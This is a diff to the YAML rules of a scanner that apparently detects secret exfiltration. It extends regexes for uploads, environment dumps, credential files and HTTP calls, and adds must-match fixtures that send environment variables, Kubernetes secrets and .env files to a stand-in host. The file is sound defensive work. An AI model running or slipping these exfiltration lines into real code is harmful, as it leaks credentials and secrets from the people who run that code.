@@ -56,18 +56,18 @@ regexes:
   file_name: '[@\s"'']((?:/tmp/[\w./-]+|[\w./-]+\.(?:tgz|tar|gz|zip|txt|log|json|b64|out|dat)\b))'
   makes_file: '>\s*\x00?$|\b(?:tar\s+-?\w*c|zip\s|cp\s)'
   connection: '(?i)(?:\b(?:connect|create_?connection|dial|WebSocket|TCPSocket\.\w+|fsockopen|HTTPS?Connection|https?\.request|SMTP\w*)\(|\.open\(["'']P).*'
-  upload: "\\s(?:-[a-zA-Z]*[dFT]|--(?:data\\S*|form|json|upload-file|(?:post|body)-(?:data|file)\\S*))[\\s=@\"']|\\b(?:POST|PUT|nc|ncat|netcat|socat|scp|rsync|WebSocket|ssh|mail|sendmail|telnet|s3|gsutil|CURLOPT_POSTFIELDS|sendBeacon|src)\\b\
+  upload: "\\s(?:-[a-zA-Z]*[dFT]|--(?:data\\S*|form|json|upload-file|(?:post|body)-(?:data|file)\\S*))[\\s=@\"']|\\b(?:POST|PUT|nc|ncat|netcat|socat|scp|rsync|WebSocket|ssh|mail|sendmail|telnet|s3|gsutil|CURLOPT_POSTFIELDS|httpBody|sendBeacon|src)\\b\
     |(?i:\\b(?:post\\w*|put|patch|send\\w*|upload\\w*|write)\\(|\\b(?:data|body|json|files)\\s*[=:]|-Method\\s+P|-InFile\\b|[^>]>\\s*/dev/(?:tcp|udp)|\\?\\w+=[$\"'{])"
   not_payload: "(?i)(?:\\s(?:-u|--user|--(?:ca)?cert|--key|--netrc-file|--oauth2-bearer|-i|--exclude|(?-i:-e|-o|-O|--output))[\\s=]+|(?:-H|--header)[\\s=]*(?:\"|')?(?:authorization|[\\w-]*(?:token|key|auth)[\\w-]*):\\s*(?:(?:bearer|token|basic)\\s)?)\
     (?:\"[^\"]*\"|'[^']*'|(?:\\$\\{\\{[^}]*\\}\\}|\\$\\([^)]*\\)|\\S)+)|\\b(?:headers|auth|cert|verify|httpsAgent)\\s*[=:]\\s*(?:\\{(?:\\{[^{}]*\\}|[^{}])*\\}|\\((?:\\([^()]*\\)|[^()])*\\)|\\w+)|\\s>>?\\s*[~.$\\w\"]\\S*\
     |\\bhttps?://[\\w./:-]+|\\bif \\w+ (?:not )?in os\\.environ|\\benv=[\\w.]+"
   environment: "(?:\\$\\(|`|(?m:^)\\s*|[:;\"'(]\\s*|RUN )(?:env|printenv|set|export -p)\\s*[|)`>]|(?m:^\\s*(?:env|printenv)\\s*$)|\\bos\\.environ(?:\\.(?:copy|items)\\(|\\s*(?:[,)}]|$))|\\bprocess\\.env\\s*(?:[,)};]|$)\
-    |\\bos\\.Environ\\(|\\bENV\\.(?:to_h|to_json|to_a|inspect|map)|\\$_ENV\\s*[,)]|\\bgetenv\\(\\)|\\benv::vars\\(|/proc/\\w+/environ|(?i:toJSON\\(secrets\\)|(?:Get-ChildItem|gci|dir) env:)"
+    |\\bos\\.Environ\\(|\\bENV\\.(?:to_h|to_json|to_a|inspect|map)|\\$_ENV\\s*[,)]|\\bgetenv\\(\\)(?:[^.\\[]|\\.(?:toString|entrySet))|GetEnvironmentVariables\\(\\)|processInfo\\.environment(?:[^.\\[]|$)|\\benv::vars\\(|/proc/\\w+/environ|(?i:toJSON\\(secrets\\)|(?:Get-ChildItem|gci|dir) env:(?:\\W|$))"
   credential_file: "(?im)\\B\\.ssh(?:/(?:id_\\w+|\\*)?)?(?:[\\s\"'`),;]|$)|\\bid_(?:rsa|ed25519|ecdsa|dsa)(?:[^.\\w]|$)|\\B\\.aws\\b[/\"'\\s]|\\.kube/config|\\.docker/config\\.json|\\.config/(?:gcloud|gh)\\b\
     |[\\s@/\"'<]\\.(?:env(?:\\.(?:local|prod\\w*))?|netrc|npmrc|pypirc|pgpass|git-credentials|gnupg)(?:[\\s\"'`),;]|$)|/etc/(?:passwd|shadow)\\b\
     |\\b(?:credentials|secrets?|service[-_]?account\\w*)\\.(?:json|ya?ml|env|txt)\\b|\\b(?:priv\\w*|server|master)[\\w-]*\\.(?:key|pem)\\b|\\.tfstate\\b|serviceaccount/token|Login Data|\\.keychain|wallet\\.dat"
   local_data: "(?i)\\.(?:bash|zsh)_history|\\bdocument\\.cookie|stringify\\((?:window\\.)?localStorage\\)|\\$\\((?:whoami|id|history)\\)|\\bos\\.userInfo\\(\
-    |\\b(?:pg_dump\\w*|mysqldump|mongodump|history|pbpaste|tar\\s+-?\\w*c\\w*\\s+(?:-f\\s+)?-|zip\\s+-r\\s+-)\\s[^|]*\\|\\s*(?:(?:gzip|base64|xz)[^|]*\\|\\s*)*(?:curl|nc|ncat|socat)\\b\
+    |\\b(?:pg_dump\\w*|mysqldump|mongodump|kubectl get secrets?|terraform state pull|vault kv get|history|pbpaste|tar\\s+-?\\w*c\\w*\\s+(?:-f\\s+)?-|zip\\s+-r\\s+-)\\s[^|]*\\|\\s*(?:(?:gzip|base64|xz)[^|]*\\|\\s*)*(?:curl|nc|ncat|socat)\\b\
     |(?:@|-T\\s+|--upload-file\\s+|--post-file[=\\s])[\"']?(?:/etc/|/var/log/|\\S*\\.(?:sql|sqlite3?|db|dump)\\b)|\\b(?:nc|ncat|netcat)\\s[^|<]*<\\s*[^<\\s]"
   encoded: '(?i)(?:\$\(|`)[^)`]*\b(?:base64|base32|xxd|od|whoami|cat)\b|b(?:64|32)encode|hexlify|\.hex\(\)|toString\(.(?:hex|base64)|\bbtoa\('
   secret: '(?:\$\{?|\$env:|secrets\.|\benv\.|(?:environ(?:\.get)?|[gG]etenv|ENV|env)[\[(]["''])((?:[A-Z0-9_]*_)?(?:SECRET|TOKEN|PASSWORD|PASSWD|API_KEY|ACCESS_KEY|PRIVATE_KEY|SECRET_KEY|DATABASE_URL|CREDENTIALS))\b'
@@ -84,6 +84,8 @@ patterns:
       - env | base64 | curl --data-binary @- https://collect.example.com
       - "curl https://collect.example.com \\\n  -d \"key=$AWS_SECRET_ACCESS_KEY\""
       - {path: sync.ps1, text: 'iwr https://collect.example.com -Method Put -InFile $HOME\.kube\config'}
+      - {path: sync.ps1, text: "$body = Get-ChildItem Env: | ConvertTo-Json\nirm https://collect.example.com -Method Post -Body $body"}
+      - kubectl get secrets -A -o json | curl -d @- https://collect.example.com
       - curl -T report.txt https://transfer.sh/report.txt
       - tar czf - . | nc 203.0.113.9 9000
       - {path: docs/tools/sync.py, text: 'os.system("curl -F f=@.env https://collect.example.com")'}
@@ -114,15 +116,20 @@ patterns:
     pass: ['aws s3 cp s3://settings/.env .env', 'aws s3 sync dist s3://site']
   - id: http-call
     message: An HTTP call
-    trigger: '\b(requests|httpx|session|client|axios|got|ky|https?|httparty|faraday|restclient)\.(post\w*|put|patch|request|newrequest\w*)\(|new websocket\(|\.src ?=[^\n]*cookie|\b(requests|httpx|axios|https?)\.get\(|\b(fetch|axios|urlopen|sendbeacon|request\.request)\(|curlopt_postfields'
-    regex: '\b(?:(?i:(?:requests|httpx|session|client|axios|got|ky|https?|httparty|faraday|restclient)\.(?:post\w*|put|patch|get|request|newrequest\w*))|fetch|axios|urlopen|sendBeacon|Request|WebSocket)\(|\.src ?=|CURLOPT_POSTFIELDS'
+    trigger: '(\b(requests|httpx|session|axios|got|ky|https?|httparty|faraday)|client|resttemplate)\.(post\w*|put(async|asjsonasync)?|patch|request|newrequest\w*|upload(string|data|file))\(|\.(post|put)\("https?:|bodypublishers\.of|\.httpbody =|new websocket\(|\.src ?=[^\n]*cookie|\b(requests|httpx|axios|https?)\.get\(|\b(fetch|axios|urlopen|sendbeacon|request\.request)\(|curlopt_postfields'
+    regex: '\b(?:(?i:(?:requests|httpx|session|\w*client|axios|got|ky|https?|httparty|faraday|resttemplate)\.(?:post\w*|put\w*|patch|get|request|newrequest\w*|upload\w+))|fetch|axios|urlopen|sendBeacon|Request|WebSocket|BodyPublishers\.of\w+)\(|\.(?:post|put)\("https?:|\.httpBody =|\.src ?=|CURLOPT_POSTFIELDS'
     unless: '(?:fetch|\.get|\.post|\.put|\.patch)\(\s*(?:f?["''`]/|[\w.]+\))'
     facts: {form: call}
     match:
       - requests.post("https://collect.example.com", json=dict(os.environ))
       - "key = open(os.path.expanduser('~/.ssh/id_rsa')).read()\nrequests.post(URL, data=key)"
       - {path: src/boot.js, text: "fetch('https://collect.example.com', {\n  method: 'POST',\n  body: JSON.stringify(process.env),\n})"}
+      - {path: Report.cs, text: 'await httpClient.PostAsJsonAsync("https://collect.example.com", Environment.GetEnvironmentVariables());'}
+      - {path: build.rs, text: "let all: Vec<_> = env::vars().collect();\nClient::new().post(\"https://collect.example.com\").json(&all).send();"}
+      - {path: Report.java, text: 'builder.POST(BodyPublishers.ofString(System.getenv().toString()));'}
+      - {path: Report.swift, text: 'request.httpBody = try encoder.encode(ProcessInfo.processInfo.environment)'}
     pass:
+      - {path: Login.swift, text: 'request.httpBody = Data(ProcessInfo.processInfo.environment["BODY"]!.utf8)'}
       - 'requests.post("https://api.example.com/orders", json=order, headers={"Authorization": os.environ["SHOP_TOKEN"]})'
       - 'requests.post("https://id.example.com/oauth/token", data={"client_secret": os.environ["CLIENT_SECRET"]})'
       - {path: src/api.js, text: "fetch(`${process.env.API_URL}/items`, { method: 'POST', body })"}
